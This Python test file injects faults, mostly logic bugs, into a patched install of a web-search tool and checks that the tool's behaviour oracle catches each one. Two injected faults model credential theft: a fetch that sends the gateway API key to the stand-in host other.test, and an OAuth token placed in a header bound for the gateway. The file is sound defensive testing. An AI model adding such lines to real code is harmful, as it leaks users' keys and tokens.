"""The oracle can fail: each fault is put into running code, and the scenario for the rule that it breaks says so."""

import pytest

from patchkit.oracle.run import check_behaviour
from patchkit.runtime.install import Install
from tests.support.edits import put, read
from tests.support.releases import clone_release
from tests.support.toy import run_patchkit

pytestmark = pytest.mark.real
CODEX, GATEWAY, LAYERS, ACTIONS = (
    f"src/web/search/providers/codex{name}.ts" for name in ("", "-gateway", "-layers", "-action-sources")
)
HOOK = "if (gateway) return searchGateway(gateway, params, callCodexSearch);"
TOKEN_IN_A_HEADER = '{ ...gateway, headers: { ...gateway.headers, "X-Login": (await findCodexAuth()).accessToken } }'

# Name -> the file, its text, the faulty text, the scenario that must fail, and the part of it that must differ.
FAULTS = {
    "links before citations": (
        LAYERS,
        "citations.length > 0",
        "citations.length > 0 && !textSources(answer).length",
        "citations-beat-links",
        "sources",
    ),
    "actions before links": (
        LAYERS,
        "inText.length > 0 ?",
        "!actionSources(items).length ?",
        "links-beat-actions",
        "sources",
    ),
    "bare addresses lost": (LAYERS, ", ...prose.flatMap(bareAddresses)", "", "links-before-bare-addresses", "sources"),
    "repeats kept": (
        LAYERS,
        "byUrl.set(source.url, source)",
        "byUrl.set(String(byUrl.size), source)",
        "repeated-links",
        "sources",
    ),
    "Chinese stop swallowed": (LAYERS, "\\u3002", "", "chinese-bare-addresses", "sources"),
    "parentheses not balanced": (LAYERS, "depths[OPENING.indexOf(character)]++", "depths", "parentheses", "sources"),
    "opened pages ignored": (ACTIONS, "[...listed, action]", "listed", "find-in-page", "sources"),
    "limit ignored": (GATEWAY, "result.sources.slice(0, limit)", "result.sources", "limit-on-links", "sources"),
    "tool_choice gone": (GATEWAY, ', tool_choice: { type: "web_search" }', "", "gateway", "requests"),
    "OMP's model sent": (GATEWAY, "...body, model: id", "...body", "gateway", "requests"),
    "headers dropped": (GATEWAY, "if (value) headers[name] = value;", "", "gateway", "requests"),
    "variable sent as the key": (
        GATEWAY,
        "await ModelRegistry.chatConfig.resolveKey(gateway.apiKey)",
        "gateway.apiKey",
        "key-from-variable",
        "requests",
    ),
    "/v1 doubled": (GATEWAY, 'base.endsWith("/v1")', "false", "gateway", "route"),
    "last candidate wins": (GATEWAY, ": gateways[0]", ": gateways.at(-1)", "first-candidate", "route"),
    "thinking suffix kept": (GATEWAY, 'selector.replace(THINKING_SUFFIX, "")', "selector", "thinking-suffix", "route"),
    "official provider taken over": (
        GATEWAY,
        "provider === OFFICIAL_PROVIDER",
        "false",
        "official-provider-is-left-alone",
        "route",
    ),
    "key shown in an error": (GATEWAY, 'replaceAll(secret, "[hidden]")', "trim()", "chosen-and-failing", "leaks"),
    "OAuth token sent to the gateway": (
        CODEX,
        "searchGateway(gateway,",
        f"searchGateway({TOKEN_IN_A_HEADER},",
        "gateway",
        "leaks",
    ),
    "key sent elsewhere": (
        CODEX,
        HOOK,
        f"await fetch(`https://other.test/${{gateway.apiKey}}`); {HOOK}",
        "gateway",
        "leaks",
    ),
    "second try through OAuth": (
        CODEX,
        HOOK,
        f"try {{ {HOOK.replace('return', 'return await')} }} catch {{}}",
        "status-500",
        "route",
    ),
    "unavailable without a login": (
        CODEX,
        "(await findGateway()) !== undefined || ",
        "",
        "available-without-login",
        "route",
    ),
    "import kept, call lost": ("src/cli/web-search-cli.ts", "await applySearchPreference();", "", "preferred", "route"),
    "fallback broken": (
        "src/web/search/index.ts",
        "lastError = error;",
        "lastError = error; break;",
        "preferred-and-failing",
        "route",
    ),
    "preference beats the choice": (
        "src/web/search/index.ts",
        'params.provider && params.provider !== "auto"',
        "false",
        "choice-beats-preference",
        "route",
    ),
}


@pytest.fixture(scope="module")
def kept(tmp_path_factory):
    return {"prefix": tmp_path_factory.mktemp("faults") / "prefix"}


@pytest.fixture
def patched(kept, registry_access) -> Install:
    """One install for all the faults. `test_verify` shows that it passes without them."""
    if "install" not in kept:
        install = clone_release("13.19.0", kept["prefix"])
        assert run_patchkit("--root", install.root, "apply", "--no-verify").status == 0
        kept["install"] = install
    return kept["install"]


@pytest.mark.parametrize("fault", FAULTS)
def test_a_fault_is_caught(patched, fault):
    path, right, wrong, scenario, part = FAULTS[fault]
    source = read(patched, path)
    assert source.count(right.encode()) == 1
    put(patched, path, source.replace(right.encode(), wrong.encode()))
    try:
        run = run_patchkit("--root", patched.root, "verify", "--scenario", scenario, "--json")
    finally:
        put(patched, path, source)
    [outcome] = run.json["scenarios"]
    assert run.status == 1
    assert outcome["actual"][part] != outcome["expected"][part]


def test_patched_sources_under_a_stale_bundle_are_caught_by_the_quick_scenarios(real_omp):
    install = real_omp("18.2.3")
    published = read(install, install.entry)
    applied = run_patchkit("apply")
    assert applied.status == 0
    assert "Checking behaviour" in applied.err
    put(install, install.entry, published, 0o755)
    assert b"searchGateway" in read(install, CODEX)
    suites = ["codex-byok", "codex-layered-sources"]
    assert {outcome.suite for outcome in check_behaviour(install, suites, quick=True) if not outcome.passed} == {
        *suites
    }


def test_the_quick_scenarios_catch_every_default_patch_that_is_missing(real_omp):
    suites = ["codex-byok", "codex-layered-sources", "cli-search-preference"]
    outcomes = check_behaviour(real_omp("14.9.9"), suites, quick=True)
    assert {outcome.suite for outcome in outcomes if not outcome.passed} == {*suites}
